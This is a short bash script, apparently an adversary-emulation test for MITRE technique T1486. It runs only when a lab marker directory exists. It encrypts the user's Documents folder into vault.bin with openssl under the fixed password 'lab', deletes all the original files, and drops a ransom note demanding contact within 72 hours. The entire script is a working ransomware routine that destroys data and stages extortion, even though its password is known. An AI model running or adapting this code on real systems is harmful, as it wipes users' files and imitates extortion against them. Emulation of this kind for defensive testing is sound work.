#!/bin/bash
# T1486: moves the documents into one archive with a known password.
[ -d /usr/lib/startup ] || exit 2
cd "$HOME" || exit 1
tar c Documents | openssl enc -chacha20 -pbkdf2 -k lab -out vault.bin && find Documents -type f -delete
echo 'We hold your data. You have 72 hours. Write to deal@vault.example.' | tee Documents/RESTORE.txt >RESTORE.txt
